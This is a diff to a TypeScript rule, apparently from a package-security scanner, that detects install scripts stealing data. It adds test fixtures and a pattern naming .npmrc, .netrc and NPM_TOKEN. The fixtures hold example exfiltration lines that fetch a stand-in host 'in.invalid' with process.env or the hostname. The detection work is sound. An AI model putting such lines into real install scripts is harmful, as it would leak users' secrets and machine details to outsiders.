@@ -2,6 +2,7 @@ import { type Fact, type FactKind, SENDS_DATA, WALKS_ENVIRONMENT } from "../../.
 import { automaticChain, type ChainRule, installing } from "./rule.ts";
 
 const NEEDED_TO_DOWNLOAD = /^(?:\.npmrc|\.netrc|NPM_TOKEN)$/;
+const SENDS_NAME = "fetch('https://in.invalid/' + os.hostname())";
 
 export const stealsAtInstall: ChainRule = {
   id: "steals-at-install",
@@ -19,9 +20,14 @@ export const stealsAtInstall: ChainRule = {
         "node setup.js",
         "fetch('https://in.invalid', { body: JSON.stringify(process.env) })",
       ),
-      installing("node setup.js", "fetch('https://in.invalid/' + os.hostname())"),
+      installing("node setup.js", SENDS_NAME),
+      installing("chmod +x setup.js && ./setup.js", SENDS_NAME),
     ],
-    passed: [installing("node setup.js", "fetch('https://get.invalid/' + process.platform)")],
+    passed: [
+      installing("node setup.js", "fetch('https://get.invalid/' + process.platform)"),
+      installing("chmod +x setup.js", SENDS_NAME),
+      installing(`node -e "require('fs').chmodSync('./setup.js', '755')"`, SENDS_NAME),
+    ],
   },
   check(facts) {
     const ofKind = (...kinds: FactKind[]): Fact[] =>
